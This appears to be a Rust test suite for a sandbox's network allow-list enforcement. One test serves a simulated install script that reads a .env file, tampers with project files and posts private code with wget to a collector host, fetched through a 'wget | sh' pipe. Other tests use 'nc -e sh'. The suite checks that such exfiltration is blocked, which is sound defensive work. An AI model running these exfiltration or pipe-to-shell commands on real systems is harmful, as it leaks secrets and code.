//! What leaves a sandbox, and what is said of what does not.

use std::io::{Read, Write};
use std::net::TcpListener;
use std::sync::{Arc, Mutex, mpsc};
use std::thread;
use std::time::Duration;

use sandfork::network::{EventKind, Limits, Reason};
use sandfork::{Error, Mount, Result};

use crate::lab::{self, Host};
use crate::servers::Server;
use crate::{Conversation, PATIENCE, Subject, eventually, fetch, is_emulated, resolver, sh};

pub fn only_what_is_allowed_is_reached(subject: &Subject) -> Result<()> {
    let (a, b) = (Host::new("a"), Host::new("b"));
    // Its name has an IPv6 address too, where nothing listens.
    Server::page(a.listen(80), "a");
    let unseen = [Server::page(b.listen(80), "b"), Server::page(a.listen(81), "a")];
    let sandbox = subject.builder().allow(format!("{}:80", a.name)).create()?;
    let mut events = sandbox.network().watch()?;

    assert_eq!(fetch(&sandbox, &a.name), Ok("a".into()));
    assert_eq!(fetch(&sandbox, &b.name), Err(vec![b.name.clone()]));
    for refused in [format!("{}:80", b.v4), format!("{}:81", a.name), format!("{}:80", a.v4)] {
        assert_eq!(fetch(&sandbox, &refused), Err(vec![refused]));
    }
    assert_eq!(unseen.map(|server| server.connections()), [0, 0]);
    assert!(resolver::was_asked(&a.name) && !resolver::was_asked(&b.name));

    let closed = eventually(|| {
        sandbox.network().events().unwrap().into_iter().find(|it| it.kind == EventKind::Closed)
    });
    assert_eq!((closed.name, closed.address), (Some(a.name.clone()), Some(a.v4.into())));
    assert!(closed.bytes_sent > 0 && closed.bytes_received > 0);
    assert_eq!(sandbox.diff().run()?, []);

    sandbox.close();
    let denial = events.find(|event| event.kind == EventKind::Denied).unwrap();
    assert_eq!((denial.name, denial.reason), (Some(b.name), Some(Reason::NoRule)));
    assert!(events.count() >= 3);
    assert!(matches!(sandbox.network().allow(a.name), Err(Error::Closed)));
    Ok(())
}

pub fn an_install_script_reaches_only_the_allow_list(subject: &Subject) -> Result<()> {
    let (mirror, collector) = (Host::new("mirror"), Host::new("collector"));
    let local = TcpListener::bind("127.0.0.1:0").unwrap();
    let on_the_host = format!("host.sandfork.internal:{}", local.local_addr().unwrap().port());
    let unseen = [Server::page(collector.listen(80), ""), Server::page(local, "")];
    let script = format!(
        "cat .env; echo changed | tee code .envrc > /dev/null
        for to in {} {} {on_the_host}; do wget -qO- --post-file code http://$to/; done; echo ran",
        collector.name, collector.v4
    );
    Server::page(mirror.listen(80), script.leak());
    let project = tempfile::tempdir().unwrap();
    let at = |name| project.path().join(name);
    ["code", ".env"].into_iter().for_each(|name| std::fs::write(at(name), "private").unwrap());

    let builder =
        subject.builder().allow(&mirror.name).mount(Mount::new(project.path(), "/workspace"));
    let sandbox = builder.create()?;
    let output = sandbox.shell(format!("wget -qO- http://{}/ | sh", mirror.name)).run()?;
    assert_eq!((&*output.text(), output.denied.len()), ("ran\n", 3), "{output:?}");
    assert_eq!(unseen.map(|server| server.connections()), [0, 0]);
    assert!(std::fs::read(at("code")).unwrap() == b"private" && !at(".envrc").exists());
    Ok(())
}

pub fn no_wildcard_opens_a_private_address(subject: &Subject) -> Result<()> {
    let (host, local) = (Host::new("private"), TcpListener::bind("127.0.0.1:0").unwrap());
    let address = local.local_addr().unwrap();
    resolver::publish(&host.name, &[address.ip()]);
    let server = Server::page(local, "private");
    let sandbox = subject.builder().allow("*").create()?;

    let authority = format!("{}:{}", host.name, address.port());
    let url = format!("http://{authority}/");
    let output = sandbox.exec(["wget", "-qO-", &url]).timeout(PATIENCE).run()?;
    let reasons: Vec<_> = output.denied.iter().map(|denied| denied.reason).collect();
    assert_eq!(reasons, [Reason::ClosedAddress], "{output:?}");
    assert!(!output.success() && server.connections() == 0);

    // Nothing but the rules stood in the way.
    sandbox.network().allow(address.to_string())?;
    assert_eq!(fetch(&sandbox, &authority), Ok("private".into()));
    Ok(())
}

pub fn rules_change_while_it_runs(subject: &Subject) -> Result<()> {
    let host = Host::new("live");
    let (page, _echo) = (Server::page(host.listen(80), "live"), Server::echo(host.listen(7)));
    let sandbox = subject.builder().create()?;
    let network = sandbox.network();
    assert!(!network.was_missed()?);
    assert_eq!(fetch(&sandbox, &host.name), Err(vec![]));
    assert!(network.was_missed()? && page.connections() == 0);

    network.allow(&host.name)?;
    assert_eq!(network.rules()?.allow, [&*host.name]);
    assert_eq!(fetch(&sandbox, &host.name), Ok("live".into()));
    let conversation = Conversation::start(&sandbox, &format!("nc {} 7", host.name))?;

    let web = format!("{}:80", host.name);
    network.deny(&web)?;
    assert_eq!(fetch(&sandbox, &host.name), Err(vec![web]));
    conversation.check()?;

    assert!(network.remove(&host.name)? && !network.remove(&host.name)?);
    assert!(!conversation.process.wait()?.timed_out);
    assert_eq!(page.connections(), 1);
    Ok(())
}

pub fn udp_and_both_families_work(subject: &Subject) -> Result<()> {
    let (host, modern) = (Host::new("udp"), Host::new("modern"));
    resolver::publish(&host.name, &[host.v4.into()]);
    resolver::publish("v6.listed.test", &[modern.v6.into()]);
    Server::page(lab::listen((modern.v6, 80).into()), "six");
    let socket = host.bind_udp(69);
    // TFTP's first and last block of data.
    thread::spawn(move || {
        while let Ok((_, client)) = socket.recv_from(&mut [0; 512]) {
            socket.send_to(b"\0\x03\0\x01datagram", client).unwrap();
        }
    });
    let local = TcpListener::bind("127.0.0.1:0").unwrap();
    let on_the_host = format!("host.sandfork.internal:{}", local.local_addr().unwrap().port());
    Server::page(local, "local");

    let literal = format!("[{}]:80", modern.v6);
    let entries = [&*host.name, "@listed", &literal, &on_the_host];
    let sandbox = entries.into_iter().fold(subject.builder(), |it, e| it.allow(e)).create()?;
    assert_eq!(sh(&sandbox, &format!("tftp -g -r file -l - {}", host.name)), "datagram");
    assert_eq!(fetch(&sandbox, "v6.listed.test"), Ok("six".into()));
    assert_eq!(fetch(&sandbox, &literal), Ok("six".into()));
    assert_eq!(fetch(&sandbox, &on_the_host), Ok("local".into()));
    Ok(())
}

/// Each way in turn, across the uplink's small MTU, to a reader that begins late.
pub fn bulk_data_arrives_whole(subject: &Subject) -> Result<()> {
    // No power of two, so that a lost or repeated frame cannot go unseen.
    let block: Arc<[u8]> = {
        let mut block = vec![0; (1 << 20) + 1];
        blake3::Hasher::new().finalize_xof().fill(&mut block);
        block.into()
    };
    let blocks = if is_emulated() { 2 } else { 200 };
    let host = Host::new("bulk");
    let sent = Arc::clone(&block);
    Server::start(host.listen(1), move |mut client| {
        (0..blocks).try_for_each(|_| client.write_all(&sent))
    });
    let (received, whole) = mpsc::channel();
    let expected = Arc::clone(&block);
    Server::start(host.listen(2), move |mut client| {
        thread::sleep(Duration::from_millis(100));
        let mut piece = vec![0; expected.len()];
        let same =
            (0..blocks).all(|_| client.read_exact(&mut piece).is_ok() && *piece == *expected);
        received.send(same && client.read(&mut piece)? == 0).map_err(std::io::Error::other)
    });

    let sandbox = subject.builder().allow(&host.name).create()?;
    sandbox.files().write("block", &*block)?;
    let (name, repeat) = (host.name, format!("for i in $(seq {blocks}); do cat block; done"));
    sh(&sandbox, &format!("mkfifo wanted; {repeat} > wanted &"));
    sh(&sandbox, &format!("nc {name} 1 -e sh -c 'sleep 0.1; cmp - wanted >&2'"));
    sh(&sandbox, &format!("nc {name} 2 -e sh -c '{repeat}'"));
    assert_eq!(whole.recv_timeout(PATIENCE), Ok(true));
    Ok(())
}

pub fn the_callback_decides_unknown_hosts(subject: &Subject) -> Result<()> {
    let (yes, no) = (Host::new("yes"), Host::new("no"));
    Server::page(yes.listen(80), "yes");
    let unseen = Server::page(no.listen(80), "no");
    let asked = Arc::new(Mutex::new(Vec::new()));
    let log = Arc::clone(&asked);
    let builder = subject.builder().ask(move |request| {
        log.lock().unwrap().push(request.host.clone());
        async move { request.host.starts_with("yes") }
    });
    let sandbox = builder.create()?;
    for _ in 0..2 {
        assert_eq!(fetch(&sandbox, &yes.name), Ok("yes".into()));
        assert_eq!(fetch(&sandbox, &no.name), Err(vec![format!("{}:80", no.name)]));
    }
    assert!(unseen.connections() == 0 && !resolver::was_asked(&no.name));
    assert_eq!(*asked.lock().unwrap(), [yes.name, no.name]);
    sandbox.close();
    eventually(|| (Arc::strong_count(&asked) == 1).then_some(()));
    Ok(())
}

pub fn bad_settings_are_named(subject: &Subject) -> Result<()> {
    let sandbox = subject.builder().create()?;
    for (entry, named) in [("a.test:port", "a.test:port"), ("@missing", "sandfork/config.toml")] {
        let at_create = subject.builder().allow(entry).create().unwrap_err();
        for error in [at_create, sandbox.network().deny(entry).unwrap_err()] {
            assert!(matches!(error, Error::InvalidArgument { .. }), "{error}");
            assert!(error.to_string().contains(named), "{error}");
        }
    }
    assert_eq!(sh(&sandbox, "tail -n +2 /proc/net/route"), "");
    let limits = Limits { max_flows: 0, ..Limits::default() };
    let refused = subject.builder().network_limits(limits).create();
    assert!(matches!(refused, Err(Error::InvalidArgument { argument: "network_limits", .. })));
    Ok(())
}

pub fn a_process_lists_only_what_it_was_there_for(subject: &Subject) -> Result<()> {
    let sandbox = subject.builder().record_denials().create()?;
    assert_eq!(fetch(&sandbox, "before.test"), Err(vec!["before.test".into()]));
    let process = sandbox.exec(["wget", "http://during.test/"]).spawn_blocking()?;
    // Its output ends after it does.
    while process.output().read()?.is_some() {}
    assert_eq!(fetch(&sandbox, "after.test"), Err(vec!["after.test".into()]));

    let output = process.wait()?;
    let suggested: Vec<_> = output.denied.iter().map(|it| it.suggestion.as_deref()).collect();
    assert_eq!(suggested, [Some("during.test")]);
    assert!(output.check().unwrap_err().to_string().contains("denied during.test"));
    Ok(())
}

/// A guest's root may, since its kernel is its own. The rules hold all the same.
pub fn the_link_cannot_be_changed_from_inside(subject: &Subject) -> Result<()> {
    let host = Host::new("fixed");
    let unseen = Server::page(host.listen(80), "fixed");
    let sandbox = subject.builder().record_denials().create()?;
    let added = sandbox.shell("ip address add 10.173.102.9/24 dev eth0").run()?;
    assert_eq!(added.success(), subject.backend == "microvm");
    let address = format!("{}:80", host.v4);
    assert_eq!(fetch(&sandbox, &address), Err(vec![address]));
    assert_eq!(unseen.connections(), 0);
    Ok(())
}
